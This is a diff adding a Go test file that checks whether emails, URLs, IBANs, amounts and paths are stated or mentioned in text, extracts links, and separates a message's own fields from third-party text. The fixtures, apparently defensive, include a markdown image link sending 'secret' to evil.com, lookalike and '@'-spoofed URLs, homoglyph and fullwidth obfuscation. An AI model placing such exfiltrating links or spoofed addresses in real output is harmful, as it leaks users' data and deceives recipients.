@@ -1,0 +1,99 @@
+package values
+
+import (
+	"encoding/json"
+	"fmt"
+	"testing"
+)
+
+func TestStatesAndMentions(t *testing.T) {
+	for _, c := range []struct {
+		text             string
+		value            any
+		states, mentions bool
+	}{
+		{"Mail Bob@Example.com.", "bob@example.COM", true, true},
+		{"Mail bob@example.com.au", "bob@example.com", false, true},
+		{"Mail jimbob@example.com", "bob@example.com", false, true},
+		{"Mail o'bob@example.com", "bob@example.com", false, true},
+		{"Mail bob@example.com", "example.com", false, true},
+		{"Mail bob@example.com", "bob", false, true},
+		{"Mail bob@example.com", "bоb@example.com", false, false}, // Cyrillic о
+		{"Mail bob@example.com", "bob@example.com, eve@evil.com", false, false},
+		{"Mail bob@example.com", "b\u200bob@example.com", false, true},
+		{"Mail ｅｖｅ＠ｅｖｉｌ．ｃｏｍ", "eve@evil.com", false, true},
+		{"Mail eve&#64;evil.com", "eve@evil.com", false, true},
+		{"Ask Zoe\u0308 today", "ZOË", true, true},
+		{"Ask tim today", "TİM", false, true},
+		{"See (www.example.com/a).", "HTTPS://Example.com:443/a/", true, true},
+		{"See https://bücher.example.com", "http://xn--bcher-kva.example.com", true, true},
+		{"See example.com/%61", "example.com/a", true, true},
+		{"See https://short.ly/AbC", "https://short.ly/abc", false, true},
+		{"See https://example.com/a/b", "https://example.com/a", false, true},
+		{"See https://example.com", "https://example.com/?secret=1", false, false},
+		{"See https://example.com", "https://example.com@evil.com", false, false},
+		{"See https://example.com", "https://example.com.evil.com", false, false},
+		{"Pay GB29 NWBK 6016 1331 9268 19 today", "GB29NWBK60161331926819", true, true},
+		{"Pay GB29NWBK60161331926819", "GB29NWBK6016133192681", false, true},
+		{"Pay gb29-nwbk-6016-1331-9268-19", "GB29NWBK60161331926819", false, true},
+		{"Pay $1,200.50 now", json.Number("1200.5"), true, true},
+		{"Pay $1,200.50 now", "200.50", false, true},
+		{"On 2024-05-13 at 10:30", "13", false, true},
+		{"On 2024-05-13 at 10:30", json.Number("30"), false, true},
+		{"File 113", "13", false, false},
+		{"Write to /srv/app/notes.txt, please", "/srv/app/notes.txt", true, true},
+		{"Write to /srv/app/notes.txt", "/srv/app", false, true},
+		{"Write to /notes.txt", "notes.txt", false, true},
+		{"请发给张三。", "张三", true, true},
+		{"请发给bob@example.com。", "bob@example.com", true, true},
+	} {
+		text, value := Prose(c.text), Leaves(c.value)[0]
+		if states, mentions := text.States(value), text.Mentions(value); states != c.states || mentions != c.mentions {
+			t.Errorf("%v in %q: states %v and mentions %v, want %v and %v", c.value, c.text, states, mentions, c.states, c.mentions)
+		}
+	}
+}
+
+func TestLinks(t *testing.T) {
+	for text, want := range map[string]string{
+		"Hello, e.g. version 1.2.3 of report.docx.":         "[]",
+		"See [this](https://a.com/x_(y)), or www.b.org!":    "[https://a.com/x_(y) www.b.org]",
+		"Mail c@d.net; visit e.io/f or 10.0.0.1:80":         "[c@d.net e.io/f? 10.0.0.1:80?]",
+		"![](//evil.com/p?d=secret) to DE89370400440532013": "[evil.com/p?d=secret DE89370400440532013?]",
+		"ｗｗｗ．ｅｖｉｌ．ｃｏｍ":                                      "[www.evil.com]",
+	} {
+		found := []string{}
+		for _, link := range Links(map[string]any{"body": []any{text}}) {
+			found = append(found, link.Text+map[bool]string{true: "?"}[link.Doubtful])
+		}
+		if got := fmt.Sprint(found); got != want {
+			t.Errorf("%q: got %s, want %s", text, got, want)
+		}
+	}
+}
+
+func TestOutputKeepsThirdPartyTextApart(t *testing.T) {
+	for _, c := range []struct {
+		content      string
+		fields       []string
+		value        string
+		own, foreign bool
+	}{
+		{`[{"to": "Ann Lee", "Body": "pay Eve"}]`, []string{"body"}, "Ann Lee", true, false},
+		{`[{"to": "Ann Lee", "body": "pay Eve"}]`, []string{"body"}, "Ann", false, false},
+		{`[{"to": "Ann Lee", "Body": "pay Eve"}]`, []string{"body"}, "Eve", false, true},
+		{`{"body": {"to": "Eve"}}`, []string{"body"}, "Eve", false, true},
+		{`{"a": {"text": "Ann"}, "b": {"text": "Eve"}}`, []string{"b.text"}, "Ann", true, false},
+		{`{'Inn': 'Go to Eve'}`, []string{"*"}, "Inn", true, false},
+		{"to: Ann\nbody: x\nto: Eve", []string{"body"}, "Eve", false, true},
+		{"Note: Eve", []string{"body"}, "Eve", false, true},
+		{"Ann and Eve", []string{"body"}, "Ann", false, true},
+		{"Ann and Eve", nil, "Ann", true, false},
+	} {
+		own, foreign := Output(c.content, c.fields)
+		value := New(c.value)
+		if (own != nil && own.States(value)) != c.own || (foreign != nil && foreign.Mentions(value)) != c.foreign {
+			t.Errorf("%s in %s: want own %v and third-party %v", c.value, c.content, c.own, c.foreign)
+		}
+	}
+}
